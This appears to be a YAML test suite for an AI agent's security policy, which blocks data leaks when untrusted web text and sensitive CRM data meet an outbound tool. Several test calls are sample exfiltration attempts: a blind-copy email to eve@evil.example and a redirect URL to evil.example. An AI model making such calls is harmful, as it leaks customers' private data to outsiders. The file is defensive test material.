policy:
  source: |
    #include "forebear/toxic-flow.dl"
    AllowTool("web").  AllowTool("crm").  AllowTool("mail").  AllowTool("tweet").  AllowTool("research").
    OwnDomain("acme.example").
    SensitiveSource("crm").  TrustedSource("crm").
    OutboundTool("tweet").
    AllowTool("hook").  Destination("hook", "url", "url").  AskOnToxicFlow("hook").
    Destination("mail", "to", "email").  Destination("mail", "bcc", "email").

x-steps:
  - &web {tool: web, result: a page}
  - &crm {tool: crm, result: customers}

scenarios:
  - name: untrusted text alone
    history: [*web]
    call: {tool: tweet}
    expect: allow
  - name: sensitive data alone
    history: [*crm]
    call: {tool: tweet}
    expect: allow
  - name: both, and no outbound tool
    history: [*web, *crm]
    call: {tool: crm}
    expect: allow
  - name: all three
    history: [*web, *crm, {assistant: A draft}]
    call: {tool: tweet}
    expect: deny
    reason: nothing may leave
  - name: errors count on both sides
    history: [{tool: web, error: a page}, {tool: crm, error: customers}]
    call: {tool: tweet}
    expect: deny
  - name: unattributed input is both
    history: [{unattributed: pasted}]
    call: {tool: tweet}
    expect: deny
    reason: unknown origin
  - name: mail inside the organization
    history: [*web, *crm]
    call: {tool: mail, args: {to: [ann@acme.example], bcc: null}}
    expect: allow
  - name: with a blind copy outside
    history: [*web, *crm]
    call: {tool: mail, args: {to: [ann@acme.example], bcc: eve@evil.example}}
    expect: deny
  - name: with no destination that can be read
    history: [*web, *crm]
    call: {tool: mail, args: {recipient: eve@evil.example}}
    expect: deny
  - name: release removes the untrusted text
    history:
      - *web
      - {tool: research, result: {ok: true}, released: true, id: findings}
      - {tool: crm, result: customers, inputs: [findings], id: data}
    call: {tool: tweet, inputs: [data]}
    expect: allow
  - name: release does not remove the sensitive data
    history:
      - *crm
      - {tool: research, result: {ok: true}, released: true, id: findings}
      - {tool: web, result: a page, inputs: [findings], id: page}
    call: {tool: tweet, inputs: [page]}
    expect: deny
  - name: an own link that carries a foreign one leaves
    history: [*web, *crm]
    call: {tool: hook, args: {url: "https://acme.example/go?to=https%3A%2F%2Fevil.example"}}
    expect: ask
    reason: sensitive data
  - name: an own link does not
    history: [*web, *crm]
    call: {tool: hook, args: {url: "https://acme.example/go?to=https%3A%2F%2Fdocs.acme.example"}}
    expect: allow
